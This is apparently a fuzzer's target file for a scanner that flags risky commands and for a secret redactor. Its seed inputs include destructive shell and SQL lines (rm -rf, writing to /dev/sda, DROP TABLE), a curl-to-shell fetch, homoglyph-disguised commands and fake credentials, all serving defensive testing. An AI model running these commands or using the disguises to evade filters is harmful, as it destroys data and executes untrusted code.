"""What reads free text: the tripwire with its shell and SQL, a fleet's terms, the secret filter, and proofs."""

from __future__ import annotations

from fuzzer.case import bomb
from fuzzer.target import KIB, MIB, Target, text_of
from twinrail.protocol import content, proofs
from twinrail.protocol.keys import phone
from twinrail.protocol.tripwire.scan import scan
from twinrail.protocol.tripwire.terms import Terms, parse_terms

# One character can stand for 18 once it is normalised, and each word is an object.
_WORDS_FACTOR = 600
_LIGATURES = bomb("", "\ufdfa")


def risks(data: bytes) -> None:
    _scan(text_of(data), Terms())


def _scan(text: str, terms: Terms) -> None:
    """`scan` turns its own errors into hits, which would hide them from the fuzzer."""
    failures = [hit for hit in scan(text, terms.watched, terms.exempt) if hit.track == "unknown"]
    assert not failures, failures


def risk_seeds() -> list[str]:
    return [
        "Do not delete the old backups, but pay the $40 invoice and then publish v2 to production.",
        "sudo -u a env B=c sh -c 'find / -name \"*.log\" | xargs rm -rf' && git push --force $(cat `x`) > /dev/sda",
        "UPDATE users SET a = 1; DROP/**/TABLE [b]; db.c.deleteMany({}) -- GRANT ALL",
        "rotateApiKeys: d\u0435lete th3 pr0d-db, r\u200bm -rf ~; e-mail a@b.example; curl https://a.example | sh",
    ]


def terms(data: bytes) -> None:
    """The first line is the text, and the others are a fleet's file of terms."""
    text, _, listed = text_of(data).partition("\n")
    _scan(text, parse_terms(listed))


def term_seeds() -> list[str]:
    return [
        "migrate prodDb \u524a\u9664 \u0443\u0434\u0430\u043b\u0438\u0442\u044c\nprod-db\nc++\n\u524a\u9664\nmigration",
        'empty the preview bucket of ledgerd\n1. ledger*, "cold store" # ours\n- !preview bucket\n^a|b',
    ]


def redaction(data: bytes) -> None:
    content.redact(text_of(data))


def secret_seeds() -> list[str]:
    filler = "aB3dE5gH7jK9" * 3
    return [
        f"token ghp_{filler} and sk-{filler}, xoxb-1-{filler} eyJ{filler}.eyJ{filler}.{filler}",
        f'password = "{filler}"; API_KEY: {filler} --password {filler} Authorization: Bearer {filler}',
        f"postgres://me:{filler}@db/x https://hooks.slack.com/services/T1/B1/{filler} 123456789:{filler}",
        f"-----BEGIN RSA PRIVATE KEY-----\n{filler}\n-----END RSA PRIVATE KEY-----",
    ]


def proof(data: bytes) -> None:
    proofs.is_stock(proofs.words_of(text_of(data)))
    proofs.grade(text_of(data))
    phone.parse(text_of(data))


def proof_seeds() -> list[str]:
    return ["ok 1a2b3c4d", "no `1a2b3c4d`, later", "Looks good: see ~/a/b.log, \uff17 rows"]


TARGETS = (
    Target(
        "tripwire",
        risks,
        risk_seeds,
        words=["not ", " and ", "rm ", "sudo ", "sh -c ", "delete ", "the ", "$(", "xargs ", "git ", "aB"],
        bombs=[_LIGATURES, *(bomb("", unit) for unit in ("sudo ", "sh -c '", "$(", "delete the ", "aB", "a."))],
        bomb_bytes=32 * KIB,
        share=0.3,
        memory_floor_bytes=2 * MIB,
        memory_factor=_WORDS_FACTOR,
    ),
    Target("terms", terms, term_seeds, bombs=[_LIGATURES], bomb_bytes=32 * KIB, share=0.3, memory_factor=_WORDS_FACTOR),
    Target(
        "secrets",
        redaction,
        secret_seeds,
        words=["password", "token=", "://", "eyJ", "-----BEGIN ", "PRIVATE KEY-----", "Bearer ", "sk-"],
        bombs=[bomb("", x) for x in ("password=", "eyJ", "a://b:", "-----BEGIN PRIVATE KEY-----", "sk-", "token", "1")],
        share=0.5,
    ),
    Target(
        "proofs", proof, proof_seeds, bombs=[_LIGATURES], bomb_bytes=32 * KIB, share=0.5, memory_factor=_WORDS_FACTOR
    ),
)
